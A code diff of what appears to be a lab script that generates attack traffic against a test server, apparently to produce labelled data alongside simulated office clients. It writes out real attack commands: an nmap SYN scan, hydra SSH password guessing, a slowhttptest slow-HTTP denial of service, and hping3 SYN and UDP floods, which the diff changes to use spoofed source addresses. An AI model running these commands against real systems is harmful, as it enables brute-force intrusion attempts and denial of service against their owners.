@@ -21,13 +21,13 @@ from lab.stage import set_stage
 def play(stage):
     stage.at, server, ssh = V4, V4.server, stage.servers.ssh_port
     stage.behave(stage.network.clients, "web_clients", "small_office", 90)
-    guess = f"-I -l admin -P {wrong_passwords(stage)} -t 12 -s {ssh}"
+    guess = f"-I -l admin -P {wrong_passwords(stage)} -t 16 -s {ssh}"
     attacks = {
         f"nmap -n -Pn -sS {server}": 10,
         f"hydra {guess} {server} ssh": 25,
         f"slowhttptest -H -c 120 -r 60 -i 4 -l 20 -u {stage.url()}": 22,
-        f"hping3 -qn -S -p 443 -c 1500 -i u2000 {server}": 6,
-        f"hping3 -qn --udp -p 514 -d 512 -c 1500 -i u2000 {server}": 6,
+        f"hping3 -qn -I lab0 -a 10.103.4.66 -S -p 443 -c 1500 -i u2000 {server}": 6,
+        f"hping3 -qn -I lab0 -a 10.103.5.66 --udp -p 514 -d 512 -c 1500 -i u2000 {server}": 6,
     }
     for number, (command, seconds) in enumerate(attacks.items(), 1):
         time.sleep(4)
